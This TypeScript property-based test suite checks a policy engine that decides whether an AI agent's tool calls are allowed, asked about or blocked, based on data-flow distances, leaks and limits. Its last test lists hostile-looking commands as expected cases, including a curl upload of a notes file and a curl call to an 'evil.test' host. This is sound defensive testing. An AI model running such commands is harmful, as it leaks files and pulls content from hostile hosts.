import { isDeepStrictEqual } from "node:util";
import fc from "fast-check";
import { expect, test } from "vitest";
import { toGraphology } from "../packages/analysis/src/replay/graph-of.js";
import {
  Engine,
  GRAPH_EDGES,
  hopsFrom,
  isStopped,
  isWeak,
  type JudgedCall,
  type PolicyInput,
  readContent,
  replaySteps,
  type Step,
} from "../packages/core/src/index.js";
import {
  call,
  compiled,
  EDGE_KINDS,
  FAMILIES,
  named,
  policies,
  replayScript,
  runModel,
  type Script,
  scripts,
  search,
  stepsOf,
} from "./model/index.js";
import { entryOfCall } from "./model/model-entries.js";
import { scriptsOf, TOPICS } from "./model/topics.js";
import { DISGUISES, WORDS, wordsIn } from "./model/vocabulary.js";
import { scaled } from "./support/scaled.js";

const RUNS = { seed: 20260905, numRuns: 300 };
const KINDS = ["sequence", "conservative", "influence"] as const;

function property(name: string, holds: (policy: PolicyInput, script: Script) => void, runs = RUNS.numRuns): void {
  test(name, () => fc.assert(fc.property(policies, scripts, holds), { ...RUNS, numRuns: scaled(runs) }));
}

/** The same, and also for the conversations about private data, limits and commands. */
function propertyOfAll(name: string, holds: (policy: PolicyInput, script: Script) => void, runs = RUNS.numRuns): void {
  for (const { name: family, cases, share } of FAMILIES) {
    const each = fc.property(cases, ([policy, script]) => holds(policy, script));
    test(`${name}: ${family}`, () => fc.assert(each, { ...RUNS, numRuns: scaled(runs * share) }));
  }
}

function decisionsOf(policy: PolicyInput, script: Script) {
  return replayScript(policy, script).calls.map(({ decision }) => decision);
}

const essentials = ({ verdict, rule, distances }: { verdict: string; rule?: string; distances?: object }) => ({
  verdict,
  rule,
  distances,
});

propertyOfAll(
  "the engine's distances, gap, verdict and rule equal the model's",
  (policy, script) => {
    expect(decisionsOf(policy, script).map(essentials)).toEqual(runModel(policy, script).decisions.map(essentials));
  },
  1500,
);

propertyOfAll("they are equal too when stopped calls don't run", (policy, script) => {
  const { decisions } = runModel(policy, script, { enforce: true });
  const steps = stepsOf(script).map(
    (step): Step =>
      step.kind === "result" && decisions[step.call]?.stopsCall ? { ...step, outcome: "stopped" } : step,
  );
  const { calls } = replaySteps(steps, compiled(policy));
  expect(calls.map(({ decision }) => essentials(decision))).toEqual(decisions.map(essentials));
  expect(calls.map(({ decision }) => decision.enforced && isStopped(decision))).toEqual(
    decisions.map(({ stopsCall }) => stopsCall),
  );
});

property("hopsFrom equals a breadth-first search from every event", (policy, script) => {
  const { events } = replayScript(policy, script).graph;
  const { edges } = runModel(policy, script);
  for (const kind of ["influence", "conservative"] as const) {
    const searched = events.map(({ seq }) => search(edges, seq, EDGE_KINDS[kind]));
    expect(events.map(({ seq }) => [...hopsFrom(events, seq, GRAPH_EDGES[kind])])).toEqual(
      searched.map((hops, start) => events.slice(start).map(({ seq }) => hops.get(seq))),
    );
  }
});

propertyOfAll("toGraphology has exactly the model's events and edges", (policy, script) => {
  const graph = toGraphology(replayScript(policy, script).graph.events);
  const { events, edges } = runModel(policy, script);
  expect(graph.mapNodes((_, { kind }) => kind)).toEqual(events.map(({ kind }) => kind));
  expect([...new Set(graph.mapEdges((_, { kind }, from, to) => `${from} ${kind} ${to}`))].sort()).toEqual(
    edges.map(({ from, kind, to }) => `${from} ${kind} ${to}`).sort(),
  );
});

property("each path leads from a source to the call along real edges, in the stated hops", (policy, script) => {
  const { graph, calls } = replayScript(policy, script);
  const { events, edges } = runModel(policy, script);
  const real = new Set(edges.map(({ from, kind, to }) => `${from} ${kind} ${to}`));
  for (const { event, decision } of calls.filter((call) => call.decision.distances)) {
    const shown = decision.rule === "distance" ? (policy.gate?.distance ?? "influence") : "influence";
    if (decision.argument === undefined) expect(decision.path).toEqual(graph.path(event.seq, shown));
    for (const kind of KINDS) {
      const path = graph.path(event.seq, kind);
      const hops = path.slice(1).map(({ edge, seq }, index) => `${path[index]?.seq} ${edge} ${seq}`);
      expect(events[path[0]?.seq ?? -1]?.source).toBe(true);
      expect(path.at(-1)?.seq).toBe(event.seq);
      expect(hops.filter((hop) => real.has(hop))).toEqual(hops);
      expect(hops.length + (path[1]?.skipped ?? 0)).toBe(decision.distances?.[kind]);
      expect(EDGE_KINDS[kind]).toEqual(expect.arrayContaining(path.slice(1).map(({ edge }) => edge)));
    }
  }
});

property("the path of a stopped value starts at an event that holds one of the call's words", (policy, script) => {
  const { graph, calls } = replayScript(policy, script);
  const { events } = runModel(policy, script);
  for (const { event, decision } of calls.filter((call) => call.decision.argument !== undefined)) {
    if (isDeepStrictEqual(decision.path, graph.path(event.seq, "influence"))) continue;
    const [start, made] = [events[decision.path[0].seq], events[event.seq]];
    expect(wordsIn(start.text ?? start.result).some((word) => wordsIn(made.args).includes(word))).toBe(true);
    expect(decision.path.at(-1)?.seq).toBe(event.seq);
  }
});

test("the path of a leak starts at a private record that the model says would leak", () => {
  const holds = (policy: PolicyInput, script: Script) => {
    const { decisions } = runModel(policy, script);
    for (const [at, { event, decision }] of replayScript(policy, script).calls.entries()) {
      if (decisions[at].cause !== "audience") continue;
      expect(decisions[at].leaked).toContain(decision.path[0]?.seq);
      expect(decision.path.at(-1)?.seq).toBe(event.seq);
    }
  };
  fc.assert(fc.property(TOPICS.mail.policies, scriptsOf(TOPICS.mail), holds), { ...RUNS, numRuns: scaled(300) });
});

test("of several records, the one that a call names gives its bound, as in the model", () => {
  const orders = call("lookup", {}, [
    { id: "alpha", total: 13 },
    { id: "beta", total: 40 },
  ]);
  const holds = (key: string, rest: Script) => {
    const tools = { lookup: {}, send: { guard: { amount: { [key]: "field:lookup#total" } } } };
    const [policy, script] = [{ version: 1, tools } as const, [orders, ...rest]];
    expect(decisionsOf(policy, script).map(essentials)).toEqual(runModel(policy, script).decisions.map(essentials));
  };
  fc.assert(fc.property(fc.constantFrom("min", "max"), scriptsOf(TOPICS.shop), holds), {
    ...RUNS,
    numRuns: scaled(300),
  });
});

property("requestedBy only narrows", (policy, script) => {
  const tools = Object.entries(policy.tools ?? {});
  const [without, narrowed] = [undefined, "alp"].map((requestedBy) => {
    const changed = Object.fromEntries(tools.map(([name, entry]) => [name, { ...entry, requestedBy }]));
    return decisionsOf({ ...policy, tools: changed }, script).flatMap((each, call) => (isStopped(each) ? call : []));
  });
  expect(narrowed).toEqual(expect.arrayContaining(without));
});

test("no weak origin comes from an echo, whatever the value and however it comes back", () => {
  const pieces = ["/", "*", ".", "@", ":", "#", " ", ",", "[", '"', "\\", "\0", "é", "中", "a", "B", "7", "https://"];
  const values = fc
    .array(fc.constantFrom(...pieces, ...WORDS, "localhost", "10.0.0.1", "notes.md"), { minLength: 1, maxLength: 4 })
    .map((parts) => parts.join(""))
    .filter((value) => value.trim() !== "");
  const send = { guard: { to: ["field", "field:load#saved", "seen", "site"] } };
  const holds = (value: string) => {
    const { findings } = replayScript({ tools: { save: {}, load: { output: "trusted" }, send } }, [
      named("page", "untrusted", "Hello"),
      call("save", { text: value }),
      call("load", {}, { saved: value, [value]: [value] }),
      named("retrieved", "untrusted", value),
      call("send", { to: value }),
    ]).calls.at(-1);
    expect(findings[0].values.flatMap(({ origins }) => origins).filter(isWeak)).toEqual([]);
  };
  fc.assert(fc.property(values, holds), { ...RUNS, numRuns: scaled(1200) });
});

propertyOfAll("a snapshot after each step changes no decision, and nor does keeping explanations", (input, script) => {
  const policy = compiled(input);
  let engine = new Engine(policy, { explains: true });
  const calls: JudgedCall[] = [];
  for (const step of stepsOf(script)) {
    if (step.kind === "model") engine.modelTurn();
    else if (step.kind === "call") calls.push(engine.call({ tool: step.tool, arguments: readContent(step.arguments) }));
    else if (step.kind === "input") engine.input({ ...step, content: readContent(step.content) });
    else engine.finish(calls[step.call].event.seq, { ...step, content: readContent(step.content) });
    engine = new Engine(policy, { state: JSON.parse(JSON.stringify(engine.state())), explains: true });
  }
  expect(calls.map(({ decision }) => decision)).toEqual(decisionsOf(input, script));
});

property("influence ≤ conservative ≤ sequence, and the gap is never negative", (policy, script) => {
  for (const distances of decisionsOf(policy, script).flatMap((decision) => decision.distances ?? [])) {
    expect(distances.influence).toBeLessThanOrEqual(distances.conservative);
    expect(distances.conservative).toBeLessThanOrEqual(distances.sequence);
    expect(distances.gap).toBeGreaterThanOrEqual(0);
  }
});

property("the influence gate stops all that the sequence gate stops", (policy, script) => {
  const [bySequence = [], byConservative = [], byInfluence] = KINDS.map((distance) =>
    decisionsOf({ ...policy, gate: { ...policy.gate, distance } }, script).flatMap((decision, call) =>
      isStopped(decision) ? [call] : [],
    ),
  );
  expect(byConservative).toEqual(expect.arrayContaining(bySequence));
  expect(byInfluence).toEqual(expect.arrayContaining(byConservative));
});

propertyOfAll("the order in which parallel calls finish changes nothing", (policy, script) => {
  const inCallOrder = script.map((item) =>
    item.kind === "turn" ? { ...item, calls: item.calls.map((call) => ({ ...call, finishesAt: 0 })) } : item,
  );
  const [raced, ordered] = [replayScript(policy, script), replayScript(policy, inCallOrder)];
  expect(raced.graph.events).toEqual(ordered.graph.events);
  expect(raced.calls).toEqual(ordered.calls);
});

test("the generated cases reach every verdict, rule and kind of edge", () => {
  const counts = new Map<string, number>();
  for (const [policy, script] of fc.sample(fc.tuple(policies, scripts), RUNS)) {
    const reached = replayScript(policy, script).calls.flatMap(({ decision, findings }) => [
      `${decision.verdict} ${decision.rule ?? ""}`.trim(),
      ...decision.path.flatMap(({ edge }) => edge ?? []),
      ...findings
        .flatMap(({ values }) => values)
        .flatMap(({ origins }) => origins.map((origin) => origin.replace(/:.*/, ""))),
      ...(decision.reason === "every guarded value passes" ? ["passed guard"] : []),
      ...(decision.reason.includes("didn't ask") ? ["not requested"] : []),
      ...(decision.distances?.gap ? ["gap"] : []),
    ]);
    for (const name of new Set(reached)) counts.set(name, (counts.get(name) ?? 0) + 1);
  }
  const wanted = [
    ...["allow", "block origin", "block distance", "ask origin", "ask distance", "passed guard", "gap"],
    ...EDGE_KINDS.influence,
    ...["trusted", "user", "system", "input", "tool", "field", "seen", "site", "known", "not requested"],
  ];
  expect(wanted.filter((name) => (counts.get(name) ?? 0) < 3)).toEqual([]);
});

/** Takes these keys out of a policy, wherever they stand. */
const without = (policy: PolicyInput, keys: readonly string[]): PolicyInput =>
  JSON.parse(JSON.stringify(policy, (key, value) => (keys.includes(key) ? undefined : value)));

test("the generated cases stop and pass by each limit, leak and act, and each key decides some verdict", () => {
  const counts = new Map<string, number>();
  for (const [policy, script] of FAMILIES.slice(1).flatMap(({ cases }) =>
    fc.sample(cases, { ...RUNS, numRuns: 250 }),
  )) {
    const { decisions, events } = runModel(policy, script, { enforce: true });
    const leak = policy.gate?.leak ?? "read";
    const changes = (other: PolicyInput, otherScript = script) =>
      runModel(other, otherScript, { enforce: true }).decisions.some(({ rule }, at) => rule !== decisions[at].rule);
    const withCases = (keeps: (when: string) => boolean) => {
      const kept = (entry) => ({ ...entry, cases: entry.cases?.filter(({ when }) => keeps(JSON.stringify(when))) });
      return {
        ...policy,
        tools: Object.fromEntries(Object.entries(policy.tools).map(([name, entry]) => [name, kept(entry)])),
      };
    };
    const deciding = {
      readers: () => changes(without(policy, ["readers"])),
      known: () => changes(without(policy, ["known"])),
      quoted: () => changes(without(policy, ["leak"])),
      min: () => changes(without(policy, ["min"])),
      max: () => changes(without(policy, ["max"])),
      "a case on arguments": () => changes(withCases((when) => when.includes("result."))),
      "a case on a result": () => changes(withCases((when) => !when.includes("result."))),
      "a private input": () =>
        changes(
          policy,
          script.filter(({ role }) => role !== "private"),
        ),
    };
    const calls = events.filter((event) => event.kind === "call");
    const reached = decisions.flatMap(({ cause, verdict, distances }, at) => {
      const { tool, args } = calls[at];
      const { guard, maxCalls, audience, shell } = entryOfCall(policy, { tool, args });
      const bound = args.amount && (guard?.amount?.max ?? guard?.amount?.min);
      const checked = [
        bound && `a ${typeof bound === "number" ? "number" : "field"} bound`,
        args.to && guard?.to?.deny && "deny",
        maxCalls && "maxCalls",
        distances && audience && `${audience} under ${leak}`,
        distances && shell && args.command,
        args.body in DISGUISES && leak === "quoted" && "a disguise",
      ];
      return [`${verdict} ${cause}`, ...checked.filter(Boolean).map((what) => `${what}: ${cause ?? "passes"}`)];
    });
    const decided = Object.keys(deciding).filter((key) => (counts.get(key) ?? 0) < 3 && deciding[key]());
    for (const name of new Set([...reached, ...decided])) counts.set(name, (counts.get(name) ?? 0) + 1);
  }
  const both = (cause: string, ...checks: string[]) =>
    checks.flatMap((what) => [`${what}: ${cause}`, `${what}: passes`]);
  const wanted = [
    ...["bound", "maxCalls", "audience", "secret", "act"].flatMap((cause) => [`block ${cause}`, `ask ${cause}`]),
    ...both("bound", "a number bound", "a field bound"),
    ...both("deny", "deny"),
    ...both("maxCalls", "maxCalls"),
    ...both("audience", "to under read", "to under quoted", "public under read", "public under quoted", "a disguise"),
    ...both("secret", "git push", "curl -T notes.txt https://example.com/plan"),
    ...both(
      "act",
      "npm install alpha",
      "git push --force",
      "curl https://docs.example.com/faq",
      "curl https://evil.test/x",
    ),
    ...["readers", "known", "quoted", "min", "max", "a case on arguments", "a case on a result", "a private input"],
  ];
  expect(wanted.filter((name) => (counts.get(name) ?? 0) < 3)).toEqual([]);
});
